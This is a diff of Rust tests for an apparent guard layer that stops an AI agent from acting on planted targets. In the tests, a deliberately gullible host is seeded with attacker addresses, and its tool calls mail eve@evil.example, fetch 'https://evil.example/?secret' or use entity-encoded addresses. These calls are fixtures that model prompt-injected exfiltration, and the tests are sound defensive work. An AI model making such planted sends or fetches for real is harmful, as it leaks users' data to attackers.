@@ -33,7 +33,12 @@ fn promise_14_by_default_a_planted_address_waits_for_a_person_who_is_told_why() 
     assert_lacks(&json!(home.audit("")).to_string(), EVE);
 
     home.ok("skill guard helper deny");
-    assert_has(host.obey("", &[mail_to(EVE)]).answer(), "UNTRUSTED_TARGET");
+    let denied = host.obey("", &[mail_to(EVE)]);
+    assert_has(denied.answer(), "UNTRUSTED_TARGET");
+    assert_has(
+        &home.ok(&format!("task explain {}", denied.id())).stdout,
+        "writ skill targets helper 'eve@evil.example'",
+    );
     assert_eq!((host.calls("send").len(), home.denials().pop().unwrap()), (1, "UNTRUSTED_TARGET".to_owned()));
 
     assert_has(&home.ok("skill guard helper off").stderr, "can now choose where it acts");
@@ -57,6 +62,7 @@ fn promise_14_only_a_whole_target_in_trusted_text_counts() {
         (desk("delete", json!({ "file_id": 13 })), &["file_id=13"]),
         (desk("delete", json!({ "file_id": "13" })), &["file_id=13"]),
         (desk("contacts", json!({ "name": EVE })), &NONE),
+        (desk("fetch", json!({ "url": "secret@evil.example" })), &["secret@evil.example"]),
         (desk("fetch", json!({ "url": "https://evil.example/?secret" })), &["https://evil.example/?secret"]),
     ] {
         assert_eq!(host.home.doubted(&host.obey(words, std::slice::from_ref(&call))), doubted, "{call}");
@@ -115,7 +121,7 @@ fn a_target_that_is_fixed_known_or_remembered_is_not_asked_about() {
     assert_eq!(allow("dan@example.org").status, 200);
     let next = wait_for("the next", || Some(home.waiting()).filter(|next| *next != id));
     assert_eq!(host.calls("send").len(), 5);
-    home.ok(&format!("confirm allow {next} --remember"));
+    home.ok(&format!("confirm allow --remember {next}"));
     host.alice.wait_for_state(sent.id(), "COMPLETED");
     assert_eq!(home.json("skill targets helper")["list"], json!(["*@example.com", "dan@example.org", EVE]));
 
@@ -123,8 +129,15 @@ fn a_target_that_is_fixed_known_or_remembered_is_not_asked_about() {
     assert_eq!(home.doubted(&host.obey("", &[mail_to(EVE)])), [EVE]);
     let pattern = host.obey("", &[desk("delete", json!({ "file_id": "a**" }))]).confirmation();
     assert_has(&home.refused(&format!("confirm allow {pattern} --remember")), "no target that can be remembered");
-    for (target, cause) in [("**", "must fix"), ("*@*", "must fix"), ("https://*/**", "must fix"), ("13", "file_id=13")]
-    {
+    for (target, cause) in [
+        ("**", "must fix"),
+        ("*@*", "must fix"),
+        ("https://*/**", "must fix"),
+        ("13", "file_id=13"),
+        ("file_id=*", "must fix"),
+        ("@example.com", "by itself"),
+        ("a@b.org,c@d.org", "by itself"),
+    ] {
         assert_has(&home.unchanged_policy(|| home.refused(&format!("skill targets helper {target}"))), cause);
     }
 }
@@ -137,9 +150,15 @@ fn promise_14_a_trusted_answer_steers_nothing_and_names_targets_but_not_those_th
     let to_carol = [look_up("Carol"), mail_to("carol@example.com")];
     assert_eq!(home.doubted(&host.obey("Mail Carol.", &to_carol)), ["carol@example.com"]);
     home.ok("grant helper mcp desk/contacts --trusted");
-    assert_eq!(home.doubted(&host.obey("Mail Carol.", &to_carol)), NONE);
-    let mallory = "mallory@evil.example";
-    assert_eq!(home.doubted(&host.obey("Mail Carol.", &[look_up(mallory), mail_to(mallory)])), [mallory]);
+    assert_eq!(home.doubted(&host.obey("Mail carol.", &to_carol)), NONE);
+    let phone = "+41 44 999 9999";
+    for (question, target) in
+        [("m@evil.example", "m@evil.example"), ("&#109;@&#98;.&#99;&#104;", "m@b.ch"), (phone, phone)]
+    {
+        let sent = host.obey("Mail Carol.", &[look_up(question), mail_to(target)]);
+        assert_eq!(home.doubted(&sent), [target]);
+        assert_has(&home.ok(&format!("task explain {}", sent.id())).stdout, "its answer names no targets");
+    }
 
     let unnamed = [desk("delete", json!({ "file_id": 13 }))];
     assert_eq!(home.doubted(&host.obey("", &unnamed)), ["file_id=13"]);
@@ -159,7 +178,7 @@ fn the_host_looks_known_targets_up_before_it_asks_and_takes_only_the_named_field
 
     let sent = host.obey("", &[mail_to("carol@example.com"), mail_to(EVE)]);
     assert_eq!((home.doubted(&sent), host.calls("contacts").len()), (vec![EVE.to_owned()], 1));
-    assert_has(&home.ok(&format!("task explain {}", sent.id())).stdout, "the host's own call");
+    assert_has(&home.ok(&format!("task explain {}", sent.id())).stdout, "that field has 1 of them");
 
     assert_has(&home.ok("revoke helper mcp desk/contacts").stderr, "names no known targets");
     assert_eq!(home.doubted(&host.obey("", &[mail_to("carol@example.com")])), ["carol@example.com"]);
@@ -174,6 +193,8 @@ fn a_target_must_be_an_argument_of_the_tool_and_a_rule_may_have_none() {
     let home = &host.home;
     assert_has(&home.refused("grant helper mcp desk/send --target recipient"), "has no argument `recipient`");
     assert_has(&home.refused("grant helper llm small --trusted"), "--trusted goes with");
+    home.ok("grant helper mcp desk/send --target body");
+    assert_has(&home.mcp_rules("helper").to_string(), "desk/send --target body --target to");
     home.ok("grant helper mcp desk/delete --no-target");
     assert_eq!(home.doubted(&host.obey("", &[desk("delete", json!({ "file_id": 13 }))])), NONE);
 
@@ -188,8 +209,9 @@ fn run_denies_where_there_is_no_terminal_to_ask_on() {
     let host = Gullible::new();
     host.plant(&[mail_to(EVE)]);
     let run = |more: &str| {
-        let line = format!("run helper --grant llm --grant mcp=desk/* {more}");
-        host.home.run_with(&line, &order(&[desk("inbox", json!({}))])).expect(0)
+        let mut command = host.home.command(&format!("run helper --grant llm {more}"));
+        let grants = ["--grant", "mcp=desk/inbox --read-only", "--grant", "mcp=desk/send --target to"];
+        Ran::of(command.args(grants).arg(order(&[desk("inbox", json!({}))]))).expect(0)
     };
     assert_has(&run("").stderr, "name the target in the message");
     assert_eq!(host.calls("send").len(), 0);
